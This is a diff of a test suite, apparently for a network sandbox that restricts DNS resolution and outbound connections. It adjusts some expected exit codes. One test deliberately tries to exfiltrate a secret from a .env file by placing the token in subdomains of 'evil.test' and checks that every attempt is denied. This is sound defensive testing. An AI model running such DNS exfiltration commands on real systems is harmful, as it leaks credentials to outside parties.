@@ -47,12 +47,12 @@ test("wildcards, aliases, changed answers, search domains and the hosts file", a
     denied 'get 192.0.2.10'
     for name in api.test 192.0.2.10 a.b.wild.test alias.test moving.test moving.test pinned.test six.test db; do get $name; done
     RES_OPTIONS=ndots:5 get api.test
-    denied 'get missing.test'
-    denied 'getent hosts 192.0.2.77'
+    exits 6 'get missing.test' # curl's status for a name that has no address
+    exits 2 'getent hosts 192.0.2.77'
     attempt 'getent hosts "$(hostname)"'
     py 'for n in range(80): socket.create_connection((socket.gethostbyname(f"{n}.wild.test"), 80))'
     for name in wild.test 192.0.2.67 unlisted.test; do denied "get $name"; done
-    denied 'query go api.test:.evil.test'
+    exits 1 'query go api.test:.evil.test'
     eperm 'socket.create_connection(("api.wild.test", 81))'`);
   expect(targets(run)).toEqual([
     "192.0.2.10:80",
@@ -100,7 +100,7 @@ test("a secret placed in a subdomain reaches no resolver", async () => {
     denied 'query inherited s3cret.evil.test'
     for client in get 'query go' 'query tcp' 'query sendto'; do denied ". ./.env; $client \\$TOKEN.evil.test"; done
     denied '. ./.env; query go $TOKEN.evil.test 127.0.0.54'
-    denied '. ./.env; getent hosts 192.0.2.53'
+    exits 2 '. ./.env; getent hosts 192.0.2.53'
     allowed '. ./.env; query stuffed ApI.tEsT; get api.test; get localhost'
     get clean.evil.test`);
   const heard = lab.heard();
